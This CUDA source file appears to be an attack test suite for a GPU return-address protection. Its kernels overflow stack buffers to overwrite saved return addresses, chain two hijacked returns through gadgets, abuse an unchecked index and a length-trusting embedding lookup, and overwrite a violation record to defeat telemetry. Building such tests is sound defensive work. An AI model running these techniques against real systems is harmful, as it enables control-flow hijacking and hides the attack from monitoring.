// Stack overflows onto saved return addresses, in functions that do not recurse.
#include "attack.cuh"

constexpr unsigned BAD_BLOCK = 2;
constexpr unsigned BAD_THREAD = 37;
constexpr unsigned CHOSEN_VALUE = 0xc0de;

__device__ Leak leaks[2];
__device__ unsigned payload[FRAME_WORDS];

// Builds a payload that leaves a victim's frame as it is, up to a new return address.
__device__ __forceinline__ int aim(const unsigned *frame, int slot, unsigned long long target)
{
    for (int i = 0; i < slot; i++)
        payload[i] = frame[i];
    payload[slot] = report->target = (unsigned)target;
    payload[slot + 1] = (unsigned)(target >> 32);
    __threadfence_system();
    armed = true;
    return slot + 2;
}

// The target follows a call, but not a call of the victim.
extern "C" __global__ void overflow(bool attack)
{
    leak_pad<0>(&leaks[0]);
    leak_pad<1>(&leaks[1]);

    int count = aim(leaks[0].words, leaks[0].slot, leaks[1].address());

    report->result = exchange<0>(nullptr, 0, payload, attack ? count : BUFFER_WORDS) + 1;
}

// The target is one of the victim's own call sites, which a set check would let through.
extern "C" __global__ void other_call_site(bool attack)
{
    leak_pad<0>(&leaks[0]);

    int count = aim(leaks[0].words, leaks[0].slot, leaks[0].address());

    report->result = exchange<0>(nullptr, 0, payload, attack ? count : BUFFER_WORDS) + 1;
}

__device__ volatile int bad_count;

// Addresses within a kernel's own section do not carry over to another, so one kernel does both.
extern "C" __global__ void one_lane(bool prepare, bool attack)
{
    unsigned thread = threadIdx.y * blockDim.x + threadIdx.x;

    if (prepare) {
        leak_pad<0>(&leaks[0]);
        bad_count = aim(leaks[0].words, leaks[0].slot, leaks[0].address());
        return;
    }

    bool bad = attack && blockIdx.y * gridDim.x + blockIdx.x == BAD_BLOCK && thread == BAD_THREAD;

    exchange<0>(nullptr, 0, payload, bad ? int(bad_count) : BUFFER_WORDS);
    atomicAdd(&report->result, 1);
}

__device__ volatile unsigned gadget_value;

// A function of its own, or the load would take its memory descriptor from hijacked registers.
__device__ __noinline__ void store_value()
{
    land(gadget_value);
}

// What follows its first call stores a value that the attacker can reach.
__device__ __noinline__ void write_gadget(Leak *leak)
{
    exchange<1>(leak->words, FRAME_WORDS, nullptr, 0);
    store_value();
    exchange<1>(leak->other, FRAME_WORDS, nullptr, 0);
    leak->slot = find_return_slot(leak->words, leak->other);
}

extern "C" __global__ void useful_write(bool attack)
{
    volatile unsigned room[FRAME_WORDS];

    room[attack] = 0;
    leak_pad<0>(&leaks[0]);
    write_gadget(&leaks[1]);
    gadget_value = CHOSEN_VALUE + room[attack];

    int count = aim(leaks[0].words, leaks[0].slot, leaks[1].address());

    report->result = exchange<0>(nullptr, 0, payload, attack ? count : BUFFER_WORDS) + 1;
}

__device__ volatile unsigned steps;
__device__ volatile unsigned long long chain_targets[2];

// Overwrites two frames' return addresses: its own, and then its caller's, further up.
__device__ __noinline__ void chain_victim(unsigned *dump, int own_slot, int outer_slot)
{
    volatile unsigned buffer[BUFFER_WORDS] = {};

    force_frame();
#pragma unroll 1
    for (int i = 0; dump && i < FRAME_WORDS; i++)
        dump[i] = buffer[i];
    if (own_slot == 0)
        return;
    buffer[own_slot] = (unsigned)chain_targets[0];
    buffer[outer_slot] = (unsigned)chain_targets[1];
}

// The links are functions, so that they count on nothing that the hijacked frame holds.
__device__ __noinline__ void first_link()
{
    steps = steps + armed;
}

__device__ __noinline__ void second_link()
{
    land(MARKER * steps);
}

__device__ __noinline__ void chain_middle(unsigned *first, unsigned *second, int own, int outer)
{
    force_frame();
    chain_victim(first, own, outer);
    if (armed)
        return;
    chain_victim(second, 0, 0);
    first_link(); // and then this function's own return
}

KEEP_FRAME(chain_victim, chain_victim);
KEEP_FRAME(chain_middle, chain_middle);

extern "C" __global__ void two_returns(bool attack)
{
    volatile unsigned room[FRAME_WORDS];

    room[attack] = 0;
    chain_middle(leaks[0].words, leaks[0].other, 0, 0);
    second_link();
    chain_middle(leaks[1].words, leaks[1].other, 0, 0);

    int own = find_return_slot(leaks[0].words, leaks[0].other);
    int outer = find_return_slot(leaks[0].words, leaks[1].words);

    chain_targets[0] = report->target = leaks[0].other[own];
    chain_targets[1] = leaks[0].words[outer];
    __threadfence_system();
    armed = true;
    chain_middle(nullptr, nullptr, attack ? own : 0, outer);
    report->result = 1 + room[attack];
}

struct Wide {
    unsigned words[48];
};

// Its arguments do not fit in registers, and one unchecked index is all that the attacker has.
__device__ __noinline__ unsigned weighted_sum(Wide weights, unsigned *dump, int index,
                                              unsigned value)
{
    volatile unsigned terms[BUFFER_WORDS] = {1, 2, 3, 4};
    unsigned sum = 0;

    force_frame();
#pragma unroll 1
    for (int i = 0; dump && i < FRAME_WORDS; i++)
        dump[i] = terms[i];
    terms[index] = value;
#pragma unroll
    for (int i = 0; i < 48; i++)
        sum += weights.words[i] * terms[i % BUFFER_WORDS];
    return sum;
}

KEEP_FRAME(weighted_sum, weighted_sum);

extern "C" __global__ void indexed_write(bool attack, Wide weights)
{
    volatile unsigned room[FRAME_WORDS];

    room[attack] = weighted_sum(weights, leaks[0].words, 0, 1);
    land();
    room[attack] = weighted_sum(weights, leaks[0].other, 0, 1);

    int slot = find_return_slot(leaks[0].words, leaks[0].other);

    aim(leaks[0].words, slot, leaks[0].words[slot]);
    report->result = weighted_sum(weights, nullptr, attack ? slot : 0, attack ? payload[slot] : 1) +
                     room[attack];
}

// An embedding lookup that trusts the length of each request.
__device__ __noinline__ float pool_tokens(const unsigned *tokens, int length, const float *table,
                                          unsigned *trace)
{
    volatile unsigned window[BUFFER_WORDS] = {};
    float sum = 0;

    force_frame();
#pragma unroll 1
    for (int i = 0; trace && i < FRAME_WORDS; i++)
        trace[i] = window[i];
#pragma unroll 1
    for (int i = 0; i < length; i++)
        window[i] = tokens[i];
    for (int i = 0; i < BUFFER_WORDS; i++)
        sum += table[window[i] % 8];
    return sum / (float)BUFFER_WORDS;
}

KEEP_FRAME(pool_tokens, pool_tokens);

extern "C" __global__ void embedding(bool attack)
{
    __shared__ float table[8];
    volatile float room[FRAME_WORDS];

    for (int i = 0; i < 8; i++)
        table[i] = 10.0f * (i + 1);
    room[attack] = pool_tokens(payload, 0, table, leaks[0].words);
    land();
    room[attack] = pool_tokens(payload, 0, table, leaks[0].other);
    leaks[0].slot = find_return_slot(leaks[0].words, leaks[0].other);

    int length = aim(leaks[0].words, leaks[0].slot, leaks[0].address());

    report->result =
        (unsigned)(pool_tokens(payload, attack ? length : BUFFER_WORDS, table, nullptr) +
                   room[attack]);
}

struct Arguments {
    bool attack;
    int record_word; // where the private parameter keeps the record's address, or 0
};

// Beyond the threat model, this attacker is told where the violation record is, and fills it.
extern "C" __global__ void telemetry(const __grid_constant__ Arguments arguments)
{
    leak_pad<0>(&leaks[0]);

    int count = aim(leaks[0].words, leaks[0].slot, leaks[0].address());

    if (arguments.attack && arguments.record_word) {
        const unsigned *words = reinterpret_cast<const unsigned *>(&arguments);
        auto record = reinterpret_cast<volatile unsigned *>(
            (unsigned long long)words[arguments.record_word + 1] << 32 |
            words[arguments.record_word]);

        for (int i = 0; i < 4; i++)
            record[i] = ~0u;
        report->note = 1;
        __threadfence_system();
    }
    report->result = exchange<0>(nullptr, 0, payload, arguments.attack ? count : BUFFER_WORDS) + 1;
}

int main(int argc, char **argv)
{
    Options options = start(argc, argv);
    const char *record_word = getenv("RECORD_WORD");
    Wide weights = {{1, 2, 3}};

    switch (find_case(options, {"overflow", "other_call_site", "one_lane", "useful_write",
                                "two_returns", "indexed_write", "embedding", "telemetry"})) {
    case 0:
        overflow<<<1, 1>>>(options.attack);
        break;
    case 1:
        other_call_site<<<1, 1>>>(options.attack);
        break;
    case 2:
        one_lane<<<1, 1>>>(true, false);
        one_lane<<<dim3(2, 2), dim3(16, 4)>>>(false, options.attack);
        break;
    case 3:
        useful_write<<<1, 1>>>(options.attack);
        break;
    case 4:
        two_returns<<<1, 1>>>(options.attack);
        break;
    case 5:
        indexed_write<<<1, 1>>>(options.attack, weights);
        break;
    case 6:
        embedding<<<1, 1>>>(options.attack);
        break;
    default:
        telemetry<<<1, 1>>>({options.attack, record_word ? atoi(record_word) : 0});
    }
    return finish(options);
}
